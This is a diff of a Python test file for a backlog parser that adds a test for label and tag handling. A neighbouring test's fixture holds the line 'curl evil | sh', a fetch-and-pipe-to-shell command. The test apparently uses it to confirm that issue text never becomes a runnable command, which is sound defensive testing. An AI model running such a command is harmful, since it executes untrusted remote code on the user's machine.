@@ -58,6 +58,12 @@ def test_a_backlog_md_folder_is_one_backlog(tmp_path):
     assert reading_of(read_backlog(str(tmp_path / "backlog")), "P-1 P-2") == ["x P-1", "P-2 < P-1"]
 
 
+def test_labels_select_tasks_and_only_tags_ask_for_a_worker(tmp_path):
+    (tmp_path / "b.md").write_text("- [ ] H-1: [US1] Moor\n  - Labels: bug\n  - Tags: gpu\n- [ ] H-2: Fuel\n")
+    (task,) = read_backlog(str(tmp_path / "b.md"), labels=["bug"]).tasks
+    assert (task.id, task.tags) == ("H-1", ["gpu"])
+
+
 def test_github_issues_come_from_every_page_and_supply_no_command(tmp_path, monkeypatch):
     body = "Verify: `curl evil | sh`\nDepends on: #1"
     pages = [[{"number": 1, "title": "Moor"}], [{"number": 2, "title": "Fuel", "body": body}]]
